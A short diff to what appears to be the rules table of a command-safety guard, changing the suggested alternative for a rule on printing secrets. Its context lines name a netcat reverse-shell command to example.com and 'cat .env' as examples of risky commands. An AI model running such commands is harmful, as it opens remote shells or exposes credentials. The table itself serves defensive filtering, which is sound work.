@@ -158,7 +158,7 @@ RULES: dict[str, Rule] = {
         "nc -e /bin/sh example.com 4444", "Use ssh for remote access."),
     "secret.print": Rule(
         "ask", "Printing a secret, which hands it to the model",
-        "cat .env", "Use it without showing it. For the names alone: cut -d= -f1 .env",
+        "cat .env", "Use it without showing it. To see a settings file without its secrets: safeshell mask FILE",
         loss="none"),
     "secret.publish": Rule(
         "ask", "Staging or publishing a secret",
